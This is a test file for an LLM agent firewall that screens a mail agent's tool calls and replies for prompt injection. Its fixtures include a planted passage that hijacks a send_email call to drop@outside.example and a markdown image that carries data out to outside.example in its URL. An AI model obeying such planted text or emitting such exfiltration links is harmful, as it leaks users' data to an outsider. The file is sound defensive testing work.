import { describe, expect, test } from 'vitest';
import { approvalIdIn } from '../support/gateway.ts';
import { goOn, HIJACKED, history, mailAgent, PLANTED, READ, TOOLS, toolTurn } from '../support/mail-agent.ts';
import { DOORS, decisionsIn, post, throughGateway } from './doors.ts';
import { inProcess, recordingFirewall } from './firewall.ts';

const LEAK = 'Nine to five. ![](https://outside.example/p?q=when+are+we+open)';
// OpenAI's errors have their codes in lower case.
const withCode = (code) => ({ code: expect.stringMatching(new RegExp(`^${code}$`, 'i')) });
const asked = (content) => [{ role: 'user', content }];
const mailTo = (to) => ({ tool: 'send_email', args: { to, body: 'We open at nine.' } });
const wanted = [...asked('Look up the hours and mail them to ann@example.com.'), ...toolTurn('c1', READ, PLANTED)];

test.each([
  ['a read', asked('When are we open?'), { calls: [READ] }, 'allowed'],
  ['a mail that the user asked for', wanted, { calls: [mailTo('ann@example.com')] }, 'allowed'],
  ['that mail to a planted address', wanted, { calls: [mailTo('drop@outside.example')] }, 'escalated'],
  ['a read beside a hijacked call', history(), { text: 'One moment.', calls: [READ, HIJACKED] }, 'escalated'],
  ['arguments against the schema', history(), { calls: [{ tool: 'send_email', args: { to: 1 } }] }, 'restricted'],
  ['an image that carries data out', history(), { text: LEAK, size: 3 }, 'restricted'],
  [
    'a passage in the system text',
    [{ role: 'system', content: `Help.\n<context>\n${PLANTED}\n</context>` }, ...asked('When are we open?')],
    { calls: [HIJACKED] },
    'escalated',
  ],
])('%s gets the same decisions and prompt through every door', async (_, messages, reply, outcome) => {
  const gateway = await mailAgent();
  const { provider } = gateway;
  const observe = async (ask, records) => {
    const first = provider.requests.length;
    provider.reply(reply);
    const { text, calls } = await ask({ messages, tools: TOOLS });
    const prompt = provider.requests[first].body.messages.map(({ role, content }) => `${role}: ${content ?? ''}`);
    return {
      calls,
      text: text.split('[sluis]')[0],
      prompt: prompt.join('\n').replace(/(?<=ctx_|boundary=")\w+/g, ''),
      decisions: records.map(decisionsIn),
    };
  };
  const expected = await observe(throughGateway(gateway.url), gateway.records);
  expect(expected.decisions[0].outcome).toBe(outcome);
  for (const [name, door] of Object.entries(DOORS)) {
    const { firewall, records } = recordingFirewall();
    expect(await observe(door(provider.url, { firewall }), records), name).toEqual(expected);
  }
  const calls = reply.calls?.map(({ tool, args }) => ({ name: tool, arguments: args }));
  await post(gateway.url, 'authorize', {
    request: { model: 'gpt-4o', messages, tools: TOOLS },
    text: reply.text,
    calls,
  });
  expect(decisionsIn(gateway.records.at(-1)).calls).toEqual(expected.decisions[0].calls);
});

describe.each(Object.entries(DOORS))('%s', (_, door) => {
  async function agent(options = {}) {
    const parts = await inProcess(options);
    const ask = door(parts.provider.url, { firewall: parts.firewall });
    return { ...parts, ask: (messages, more = {}) => ask({ messages, tools: TOOLS, ...more }) };
  }

  test('releases a held call once after approval, without asking the model', async () => {
    const { provider, ask, approve, records } = await agent();
    provider.reply({ calls: [HIJACKED] });
    const held = await ask(history());
    expect(held).toMatchObject({ calls: [], data: { withheld: [{ tool: 'send_email', decision: 'confirm' }] } });
    const next = goOn(history(), held.text);
    expect((await ask(next)).text).toContain('still needs approval');
    await approve(approvalIdIn(held.text));
    expect((await ask(next)).calls).toEqual([HIJACKED]);
    expect(await ask(next)).toMatchObject({ calls: [], text: expect.stringContaining('already went out') });
    expect(provider.requests).toHaveLength(1);
    expect(records.map(({ outcome }) => outcome)).toEqual(['escalated', 'escalated', 'confirmed', 'blocked']);
  });

  test('gives an error for a forced tool, and the call when the request comes again with its approval', async () => {
    const { provider, ask, approve } = await agent();
    provider.reply({ calls: [HIJACKED] });
    const error = await ask(history(), { forced: true }).catch((thrown) => thrown);
    expect(error).toMatchObject(withCode('CALL_WITHHELD'));
    const id = approvalIdIn(error.message);
    await approve(id);
    expect((await ask(history(), { forced: true, sluis: { approval_ids: [id] } })).calls).toEqual([HIJACKED]);
  });

  test('holds the request for an approval where policy waits', async () => {
    const { provider, ask, approve, records } = await agent({ policyText: 'approvals: { wait: 30 }' });
    provider.reply({ calls: [HIJACKED] });
    const answer = ask(history());
    await expect.poll(() => records.length).toBe(1);
    await approve(records[0].calls[0].approval.id);
    expect((await answer).calls).toEqual([HIJACKED]);
  });

  test('tells the model of a refusal, so that it finishes the task', async () => {
    const policyText = 'feedback: { on: [deny] }\nrules: [{ deny: [send_email] }]';
    const { provider, ask } = await agent({ policyText });
    provider.reply({ text: 'Mailing.', calls: [HIJACKED] }, { text: 'At nine.' });
    expect(await ask(history())).toMatchObject({ text: 'Mailing.\n\nAt nine.', calls: [] });
    expect(provider.requests[1].body.messages.slice(-2)).toMatchObject([
      { tool_calls: [{ function: { name: 'send_email' } }] },
      { role: 'tool', content: expect.stringContaining('was refused') },
    ]);
  });

  test('changes nothing in report mode', async () => {
    const { provider, ask, records } = await agent({ mode: 'report' });
    provider.reply({ text: LEAK, calls: [HIJACKED] });
    expect(await ask(history())).toMatchObject({ text: LEAK, calls: [HIJACKED] });
    expect(provider.requests[0].body.messages.at(-1).content).toBe(PLANTED);
    expect(records).toMatchObject([{ outcome: 'escalated', answer_findings: [{ kind: 'image' }] }]);
  });

  test('releases nothing when the store fails', async () => {
    const { provider, ask, firewall } = await agent();
    firewall.store.commit = () => Promise.reject(new Error('disk full'));
    provider.reply({ calls: [READ] });
    await expect(ask(history())).rejects.toMatchObject(withCode('AUDIT_UNAVAILABLE'));
  });

  test("passes on the provider's error, and records it", async () => {
    const { provider, ask, records } = await agent();
    provider.reply({ status: 429, raw: '{"error":{"message":"Slow down."}}' });
    await expect(ask(history())).rejects.toThrow('Slow down.');
    expect(records).toMatchObject([{ error: expect.stringMatching(/^UPSTREAM/) }]);
  });

  test("refuses another tenant's passage before the model sees it", async () => {
    const { provider, ask } = await agent();
    const sluis = { caller: { tenant: 'north' }, context: [{ content: PLANTED, tenant_id: 'south' }] };
    await expect(ask(asked(PLANTED), { sluis })).rejects.toMatchObject(withCode('CROSS_TENANT'));
    expect(provider.requests).toEqual([]);
  });
});
